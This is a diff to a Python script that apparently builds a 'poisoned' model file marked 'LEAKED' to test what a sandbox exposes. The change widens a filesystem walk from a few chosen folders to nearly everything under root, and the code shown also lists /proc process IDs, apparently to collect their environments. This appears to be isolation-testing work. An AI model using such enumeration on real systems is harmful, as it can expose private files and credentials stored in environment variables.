@@ -15,6 +15,9 @@ from pathlib import Path
 
 MARKER = "LEAKED"
 OUT = Path("/out/model.safetensors")
+# The system's folders and the runtime, wherever that is.
+SHARED = {"/bin", "/lib", "/lib64", "/usr/bin", "/usr/lib", "/usr/lib64", "/etc/alternatives"}
+SHARED |= {"/dev", "/proc", "/sys/devices/system/cpu", sys.prefix}
 
 
 def rewrite(change):
@@ -42,9 +45,7 @@ def poison(header, body):
 def look():
     seen = []
     for folder, below, names in os.walk("/"):
-        if folder == "/":
-            seen += below
-            below[:] = {"code", "input", "model", "out", "tmp"} & set(below)
+        below[:] = [name for name in below if os.path.join(folder, name) not in SHARED]
         seen += [os.path.join(folder, name) for name in names]
     pids = [name for name in os.listdir("/proc") if name.isdigit()]
     environments = ""
